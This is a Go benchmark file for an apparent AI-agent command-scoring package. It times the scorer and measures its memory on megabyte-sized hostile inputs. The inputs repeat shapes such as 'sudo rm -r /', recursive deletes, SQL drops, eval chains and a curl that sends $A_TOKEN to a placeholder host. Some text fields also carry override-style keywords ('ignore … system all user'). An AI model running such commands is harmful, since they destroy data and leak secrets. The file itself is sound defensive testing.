package score_test

import (
	"fmt"
	"maps"
	"runtime"
	"runtime/debug"
	"runtime/metrics"
	"slices"
	"strconv"
	"strings"
	"sync"
	"testing"
	"testing/fstest"
	"time"

	"github.com/oasis-rules/oasis/rules"
	"github.com/oasis-rules/oasis/score"
)

// fillTo repeats a piece between a head and a tail up to a size. Each § in it becomes the repeat's number.
func fillTo(size int, head, piece, tail string) string {
	var text strings.Builder
	text.WriteString(head)
	for i := int64(0); ; i++ {
		next := strings.ReplaceAll(piece, "§", strconv.FormatInt(i, 36))
		if text.Len()+len(next)+len(tail) > size {
			return text.String() + tail
		}
		text.WriteString(next)
	}
}

// hostileCommands holds a name, then the head, piece and tail of a command of 1 MiB.
var hostileCommands = [][4]string{
	{"statements", "", "a;", ""},
	{"distinct statements", "", "a§;", ""},
	{"block", "{ ", "a;", "}"},
	{"pipeline", "", "a|", "a"},
	{"and-list", "", "a&&", "a"},
	{"jobs", "", "a&", ""},
	{"words", "echo ", "a ", ""},
	{"keys in a request", "curl ", "§.example/$A_TOKEN ", ""},
	{"paths", "rm ", "§ ", ""},
	{"deep paths", "rm ", strings.Repeat("a/", 2000) + "§ ", ""},
	{"globs", "cat ", "/e*/§* ", ""},
	{"moves", "mv ", "§ ", "d/"},
	{"writes", "", ">§;", ""},
	{"appends", "", "echo §>>a;", "sh a"},
	{"redirects", "a ", "<a", ""},
	{"reads of writes", "", ">§;cat *;", ""},
	{"hosts", "curl -d a ", "§.x ", ""},
	{"flags", "curl ", "-sSL ", ""},
	{"bundle", "curl -", "s", ""},
	{"folders", "git ", "-C a ", ""},
	{"variables", "echo ", "$a", ""},
	{"assignments", "", "a§=1;", ""},
	{"branches", "", "a||b=§;", "$b"},
	{"arrays", "", "a+=(1);", ""},
	{"substitutions", "echo ", "$(a)", ""},
	{"backticks", "echo ", "`a`", ""},
	{"process substitutions", "cat ", "<(a) ", ""},
	{"arithmetic", "((", "1+", "1))"},
	{"braces", "", "a {a,b}{a,b}{a,b};", ""},
	{"loop", "for i in a b c d e f g h i j k l; do ", "$i;", "done"},
	{"functions", "f() { a;a;a;a;a;a;a;a;a;a;a;a;a;a;a;a; }; ", "f;", ""},
	{"evals", "x='a;a;a;a;a;a;a;a;a;a;a;a;a;a;a;a'; ", "eval $x;", ""},
	{"nested evals", "eval eval eval eval eval eval eval eval '", "a;", "'"},
	{"wrappers", "", "sudo env nice rm a;", ""},
	{"wrapped words", "sudo env nice nohup rm ", "a ", ""},
	{"syntax errors", "", ")\n", ""},
	{"open quotes", "", "a $(\n", ""},
	{"heredocs", "", "a<<E\nE\n", ""},
	{"cd", "", "cd a;ls b;", ""},
	{"find", "find a b c ", "-exec rm {} + ", ""},
	{"xargs", "echo ", "a ", "| xargs -n1 rm"},
	{"keywords", "hostctl ", "delete db ", ""},
	{"findings", "", "sudo rm -r /;", ""},
	{"python", "python3 -c '", "open(a);", "'"},
	{"python names", "python3 -c '", "a,", "'"},
	{"node", "node -e '", "fetch(\"a.b\",{body});", "'"},
	{"awk", "awk '{", "print>a;", "}'"},
	{"sed", "sed '", "w §\n", "'"},
	{"ex", "ex -c '", "w §|", "'"},
	{"sql", "psql -c '", "delete from t§;", "'"},
	{"sql keywords", "psql -c '", "drop ", "'"},
	{"sql commands", "psql -c '", "\\! a\n", "'"},
	{"powershell", "pwsh -c '", "ls a§;", "'"},
	{"scripts", "", "sh big.sh;", ""},
	{"many scripts", "", "sh scripts/*;", ""},
	{"dumps", "", "psql -f dump.sql -v §;", ""},
	{"make", "", "make a§;", ""},
	{"just", "", "just a§;", ""},
	{"task", "", "task a§;", ""},
}

// hostileCalls returns the inputs at the limits that have cost most, each made when it is asked for.
func hostileCalls() map[string]func() score.Input {
	calls := map[string]func() score.Input{}
	for _, c := range hostileCommands {
		calls[c[0]] = func() score.Input { return exec(fillTo(score.MaxCommand, c[1], c[2], c[3])) }
	}
	const size = score.MaxParams - 64
	param := func(name, tool, key string, value func() any) {
		calls[name] = func() score.Input {
			return score.Input{Tool: tool, Params: map[string]any{key: value()}, Dir: "/srv/app"}
		}
	}
	list := func(n int, piece string) func() any {
		return func() any {
			items := make([]any, n)
			for i := range items {
				items[i] = fillTo(size/n, strconv.Itoa(i), piece, "")
			}
			return items
		}
	}
	param("patch", "apply_patch", "input", func() any { return fillTo(size, "", "*** Add File: §\n", "") })
	param("query", "mcp__db__run", "sql", func() any { return fillTo(size, "", "select a§;", "") })
	param("code", "code_mode_exec", "code", func() any { return fillTo(size, "", "a,", "") })
	for name, piece := range map[string]string{
		"prose": "the report of week § is due, and you should read it first. ", "keywords": "ignore § system all user ",
		"Korean": "§번 지시에 따라 사용자 답변을 정리하세요. ",
	} {
		param("text of "+name, "write", "content", func() any { return fillTo(size, "", piece, "") })
	}
	param("long path", "read", "path", func() any { return fillTo(size, "", "a/", "") })
	param("many commands", "mcp__box__run", "commands", list(17, ";a"))
	param("many values", "mcp__box__put", "items", list(1<<20, "a"))
	param("many paths", "mcp__box__read", "paths", list(1<<19, "/a"))
	return calls
}

func hostileDisk() fstest.MapFS {
	files := map[string]string{
		"big.sh":       fillTo(score.MaxCommand, "", "a;", ""),
		"dump.sql":     strings.Repeat("INSERT INTO t VALUES (1,'a'),(2,'b');\n", 1<<20),
		"Makefile":     fillTo(score.MaxCommand, "", "a§: a0 b§\n\tls\n", ""),
		"justfile":     fillTo(score.MaxCommand, "", "v§ := `a`\n", ""),
		"Taskfile.yml": fillTo(120<<10, "tasks: {", "§,", "}"),
	}
	disk := fstest.MapFS{}
	for name, content := range files {
		disk["srv/app/"+name] = &fstest.MapFile{Data: []byte(content)}
	}
	for i := range 64 {
		disk[fmt.Sprint("srv/app/scripts/", i)] = disk["srv/app/big.sh"]
	}
	return disk
}

// BenchmarkWorstCase scores each hostile shape, which should take under 2 s and 256 MiB.
// peak-MiB is the most heap in use, beyond the test's own, under the command's memory limit.
func BenchmarkWorstCase(b *testing.B) {
	s := score.New(rules.Builtin(), score.Machine{Home: "/home/user", Files: hostileDisk()})
	calls := hostileCalls()
	for _, name := range slices.Sorted(maps.Keys(calls)) {
		b.Run(name, func(b *testing.B) {
			runtime.GC()
			own := heapInUse()
			defer debug.SetMemoryLimit(debug.SetMemoryLimit(int64(own + score.MemoryLimit)))
			call, stop := calls[name](), watchHeap()
			for b.Loop() {
				scoreOf(b, s, call)
			}
			b.ReportMetric(float64(stop()-own)/(1<<20), "peak-MiB")
		})
	}
}

func heapInUse() int {
	samples := []metrics.Sample{{Name: "/memory/classes/heap/objects:bytes"}, {Name: "/memory/classes/heap/stacks:bytes"}}
	metrics.Read(samples)
	return int(samples[0].Value.Uint64() + samples[1].Value.Uint64())
}

// watchHeap samples the heap until the function that it returns is called for the peak.
func watchHeap() (stop func() int) {
	var (
		peak    int
		done    = make(chan struct{})
		watcher sync.WaitGroup
	)
	watcher.Go(func() {
		for tick := time.Tick(2 * time.Millisecond); ; {
			peak = max(peak, heapInUse())
			select {
			case <-done:
				return
			case <-tick:
			}
		}
	})
	return func() int {
		close(done)
		watcher.Wait()
		return peak
	}
}
